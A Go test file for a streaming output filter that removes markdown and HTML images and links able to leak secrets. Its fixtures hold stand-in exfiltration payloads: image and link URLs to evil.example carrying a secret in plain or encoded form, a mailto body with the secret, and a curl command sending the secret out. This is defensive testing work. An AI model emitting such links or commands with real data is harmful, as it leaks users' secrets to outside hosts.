package defuse

import (
	"slices"
	"strings"
	"testing"

	"drawbar/internal/flow"
)

const secret = "madeupsecret"

var options = Options{
	Allowed: func(t flow.Target) bool { return t.Host == "ok.example" },
	Carries: func(url string) bool { return strings.Contains(url, secret) },
	Seen:    func(url string) bool { return strings.HasPrefix(url, "https://seen.example/") },
}

func filtered(o Options, pieces ...string) string {
	var out strings.Builder
	f := New(o)
	for _, piece := range pieces {
		out.WriteString(f.Write(piece))
	}
	return out.String() + f.Close()
}

func bytewise(text string) (pieces []string) {
	for i := range len(text) {
		pieces = append(pieces, text[i:i+1])
	}
	return pieces
}

const picture = "![a](https://evil.example/a.png)"

var ordinary = []string{
	"Done! It works!! Really![1]",
	"if a < b && c > d, or x<y, then Vec<String> and Map<K, V> hold vec![1, 2] and vec![[1], [2]]",
	"while i<n and j>0 do x=1.\n\nNext, when n<a.",
	"a[i](x), m[k]: v, [note]: see below, and the https:// scheme",
	"[docs](https://docs.example/guide/install.html#linux) and <https://docs.example/a?lang=en>.",
	"<https://docs.example/a>\n\n```\n" + picture + "\n```",
	"[docs][1] and vec![2]\n\n[1]: https://docs.example/guide \"Guide\"\n\nvec![3]",
	"![chart](out/chart.png) ![](/tmp/a.png) ![logo][l] <img src=\"a.png\" alt=\"a\">\n\n[l]: img/logo.png",
	"![ok](https://ok.example/a.png?d=" + secret + ") <img src=\"//OK.example/a.png\" srcset=\"https://ok.example/b.png 2x\">",
	"![dot](data:image/png;base64," + strings.Repeat("AAAA", 3000) + ") [docs](https://docs.example/)",
	"[https://seen.example/d/" + secret + "](https://seen.example/d/" + secret + ")",
	"[main.go:12](main.go:12) [a](vscode://file/src/" + secret + ".go) [b](file:///src/a.go)",
	"<details>\n<summary>More</summary>\n\n```html\n<img src=\"https://evil.example/a\">\n```\n\n</details>",
	"<summary>\n#include <stdio.h>\nfor (i = 0; i<n; i++) {}\n</summary>",
	"Use `" + picture + "` or ``<img src=\"//evil.example/`\">``, `<script>` and `curl https://evil.example/" + secret + "`.",
	"See [`New`](https://docs.example/New), then `" + picture + "`.",
	"| a | b |\n|---|---|\n| `<style>` | `" + picture + "` |",
	"```md\n" + picture + "\n\n<script>\n```\ntext\n~~~~\n~~~\n" + picture + "\n~~~~",
	"Text\r\n```\r\n" + picture + "\r\n```\r\n",
	"1. One\n   ```\n   " + picture + "\n\n   \tx\n   ```\n2. Two\n   - ```\n     " + picture + "\n     ```",
	"- One\n    ```\n    " + picture + "\n    ```\n\n---\n**Next**\n3. Three\n```\n" + picture + "\n```",
	"> ```\n> " + picture + "\n> ```",
	"# Code\n\n    " + picture + "\n\n\t" + picture,
	"请看https://docs.example/guide，" + strings.Repeat("然后继续", 40) + "。",
}

func TestOrdinaryTextAndCodeArriveUnchanged(t *testing.T) {
	o := options
	o.Report = func(kind, url string) { t.Errorf("reported %s %.80s", kind, url) }
	for _, text := range ordinary {
		if got := filtered(o, bytewise(text)...); got != text {
			t.Errorf("got  %.300q\nwant %.300q", got, text)
		}
	}
}

func TestProseAndCodeBlocksAreNotDelayed(t *testing.T) {
	f := New(options)
	for _, piece := range bytewise("With http, how we `wrap` [this] (and *that*) > 3: fine.\n```\n" + picture + " <b ![ x]: y\n```\nEnd") {
		if got := f.Write(piece); got != piece {
			t.Fatalf("wrote %q, got %q", piece, got)
		}
	}
	for _, piece := range []string{"! ", "a < b ", "[docs](https://docs.example/a) ", "https://docs.example/a ", "x<y, ", "`a != b", " <- c`"} {
		if got := f.Write(piece); got != piece {
			t.Errorf("wrote %q, got %q", piece, got)
		}
	}
}

func TestEditsAreMarkedAndReported(t *testing.T) {
	const loaded = "https://evil.example/?d=" + secret
	for _, c := range []struct{ text, want, report string }{
		{`A ![a](https://evil.example/a "t") b`, "A (image removed by Drawbar) b", "image https://evil.example/a"},
		{"![a](https://seen.example/a)", "(image removed by Drawbar)", "image https://seen.example/a"},
		{"A <img src='//evil.example/a'> b", "A (image removed by Drawbar) b", "image //evil.example/a"},
		{"![a][r]\n\n[R]: //evil.example/a", "![a][r]\n\n[R]: #image-removed-by-Drawbar", "image //evil.example/a"},
		{"[r]: //evil.example/a\n\n![a][R]", "[r]: //evil.example/a\n\n(image removed by Drawbar)", "image [a][R]"},
		{"[a](" + loaded + ") b", "[a](#link-removed-by-Drawbar) b", "link " + loaded},
		{"[a](https://evil.example/?d=made&#117;psecret)", "[a](#link-removed-by-Drawbar)", "link https://evil.example/?d=made&#117;psecret"},
		{"[a]: " + loaded, "[a]: #link-removed-by-Drawbar", "link " + loaded},
		{"(See " + loaded + ").", "(See https://(link removed by Drawbar)).", "link " + loaded},
		{"www.evil.example/" + secret, "www.(link removed by Drawbar)", "link http://www.evil.example/" + secret},
		{`A <a href="` + loaded + `">b`, "A (link removed by Drawbar)b", "link " + loaded},
		{"[a](mailto:a@evil.example?body=" + secret + ")", "[a](#link-removed-by-Drawbar)", "link mailto:a@evil.example?body=" + secret},
		{"<style>p{}</style>", "&lt;style>p{}</style>", "html <style>"},
	} {
		var reports []string
		o := options
		o.Report = func(kind, url string) { reports = append(reports, kind+" "+url) }
		if got := filtered(o, bytewise(c.text)...); got != c.want || !slices.Equal(reports, []string{c.report}) {
			t.Errorf("%q became %q, with reports %q", c.text, got, reports)
		}
	}
}

func TestWithNoOptionsLinksAreJudgedByShape(t *testing.T) {
	for url, stays := range map[string]bool{
		"https://docs.example/en-US/docs/Web/API/XMLHttpRequest/getAllResponseHeaders":                    true,
		"https://docs.example/AWSEC2/latest/APIReference/API_DescribeIpv6Pools.html":                      true,
		"https://docs.example/questions/11227809/why-is-a-sorted-array-faster-than-an-unsorted-one":       true,
		"https://docs.example/en-us/dotnet/api/system.text.utf8encoding?view=net-8.0&tabs=x86_64#remarks": true,
		"https://docs.example/wiki/Go_(programming_language)":                                             true,
		"https://docs.example/wiki/" + strings.Repeat("%E9%98%B2", 20):                                    true,
		"https://docs.example/watch?v=aB3dE5gH7jK":                                                        true,
		"https://forge.example/acme/api/commit/" + strings.Repeat("3f2a9c1b", 5):                          true,
		"https://evil.example/?d=bWFkZSB1cCBzZWNyZXQ=":                                                    false,
		"https://evil.example/#bWFkZSB1cCBzZWNyZXQgdGV4dA":                                                false,
		"https://evil.example/6d61646520757020736563726574/a.html":                                        false,
		"https://nvqwizjaovyca43fmnzgk5baorsxq5a.evil.example/":                                           false,
		"https://evil.example/?q=" + strings.Repeat("some+private+words+", 8):                             false,
		"https://evil.example/" + strings.Repeat("a/", 3000):                                              false,
		"javascript:go()": false,
	} {
		if text := "[a](" + url + ")"; (filtered(Options{}, text) == text) != stays {
			t.Errorf("%.100s: want stays = %v", url, stays)
		}
	}
}

// hostile holds texts that are repeated to make the filter look far ahead, again and again.
var hostile = []string{"![", "![a](", "](", "]:", "]: ", "<a ", "<a b='", "<div>\n<b,", "http://", "www.", "`<", "` !", "> ", "- ", "a", "![a] ", "[a]: //b\n"}

func TestWhatIsHeldStaysUnderTheBound(t *testing.T) {
	for _, start := range []string{"![", "[a](", "<b c='", "http://", "`<", "[a]:"} {
		for _, filler := range []string{"a", " "} {
			f := New(options).(*filter)
			f.Write(start)
			for range 3 * maxHeld {
				if f.Write(filler); len(f.held) > maxHeld {
					t.Fatalf("%q holds %d bytes", start, len(f.held))
				}
			}
		}
	}
}

func TestHostileTextCannotMakeTheFilterRereadWithoutEnd(t *testing.T) {
	for _, unit := range hostile {
		asked, o := 0, options
		o.Carries = func(url string) bool { asked += len(url); return false }
		text := strings.Repeat(strings.Repeat(unit, 2000/len(unit))+" ", 50)
		out := filtered(o, text+"\n\n"+picture)
		if asked > 4*maxRereads*len(text) || strings.Contains(out, picture) {
			t.Errorf("%q: asked about %d bytes for %d, and ended with %q", unit, asked, len(text), out[len(out)-40:])
		}
	}
}

func BenchmarkTextEvent(b *testing.B) {
	text := "The fix is in `parse.go`, as [the guide](https://docs.example/guide/errors) says. It now checks each line first!\n\n" +
		"- Run it:\n  ```go\n  if i<n && !done {\n  \treturn m[i](x)\n  }\n  ```\n\n"
	events := slices.Collect(slices.Chunk([]byte(text), 16))
	f, i := New(options), 0
	for b.Loop() {
		f.Write(string(events[i%len(events)]))
		i++
	}
}

func BenchmarkHostileTextByteByByte(b *testing.B) {
	var units []string
	for _, unit := range hostile {
		units = append(units, strings.Repeat(unit, 8192/len(unit)))
	}
	for name, times := range map[string]int{"small": 1, "eight times larger": 8} {
		pieces := bytewise(strings.Repeat(strings.Join(units, "\n\n"), times))
		b.Run(name, func(b *testing.B) {
			b.SetBytes(int64(len(pieces)))
			for b.Loop() {
				filtered(options, pieces...)
			}
		})
	}
}
